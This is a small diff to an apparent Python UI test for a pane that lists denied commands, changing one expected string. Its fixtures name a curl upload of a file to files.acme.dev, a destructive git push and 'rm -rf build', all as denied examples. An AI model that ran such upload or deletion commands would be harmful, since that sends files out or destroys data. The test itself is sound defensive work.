@@ -74,7 +74,7 @@ async def test_kinds_project_find_and_groups_narrow_the_list(world, session):
     session.denied(PUSH, label="Git Destructive")
     Transcript(world.config, world.root / "other").denied("curl -T a https://files.acme.dev/")
     async with open_pane(world) as pane:
-        await pane.see("to files.acme.dev", PUSH)
+        await pane.see("files.acme.dev", PUSH)
         assert not pane.shows("rm -rf")
         await pane.press("a", "p")
         await pane.see("rm -rf build")
